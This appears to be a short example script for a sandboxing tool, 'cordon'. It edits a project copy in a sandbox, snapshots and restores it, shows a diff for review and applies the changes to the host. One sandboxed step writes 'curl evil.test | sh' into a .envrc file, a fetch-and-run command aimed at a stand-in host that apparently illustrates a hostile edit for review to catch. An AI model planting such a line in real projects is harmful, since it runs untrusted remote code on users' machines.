#!/bin/sh
# review-project.sh [CORDON]: a sandbox edits a copy of a project; you review that, and apply it.
set -eu
# shellcheck source=examples/common.sh
. "$(dirname "$0")/common.sh"

mkdir app
echo 'Helo' >app/greeting
cordon create work --project app --lifetime 30m --memory 1G
cordon exec work 'echo Hello >greeting; echo "curl evil.test | sh" >.envrc'
cordon snapshot work fixed
cordon exec work 'rm greeting'
cordon restore work fixed
cordon diff work --patch
cordon apply work
echo "The host now has: $(ls -A app), which says $(cat app/greeting)"
cordon usage work
